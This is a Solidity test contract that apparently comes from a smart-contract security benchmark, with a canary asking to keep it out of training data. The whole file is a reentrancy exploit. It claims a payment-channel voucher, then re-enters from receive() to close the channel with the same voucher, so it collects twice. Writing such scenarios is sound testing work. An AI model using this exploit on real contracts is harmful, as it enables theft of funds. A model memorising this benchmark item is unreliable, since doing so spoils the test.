// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

import {Turns} from "solassay/Scene.sol";

interface Channel {
    function claim(uint256 total, bytes calldata signature) external;
    function close(uint256 total, bytes calldata signature) external;
}

// As the recipient, claims a voucher and, while being paid, closes with the same one.
contract Attack {
    uint256 private total;
    bytes private signature;
    bool private armed;

    function turn(address target, uint256 step) external payable {
        if (step != 1) return;
        (total, signature, armed) = (Turns(msg.sender).numbersSeen(2), Turns(msg.sender).textsSeen(1), true);
        Channel(target).claim(total, signature);
    }

    receive() external payable {
        if (!armed) return;
        armed = false;
        Channel(msg.sender).close(total, signature);
    }
}
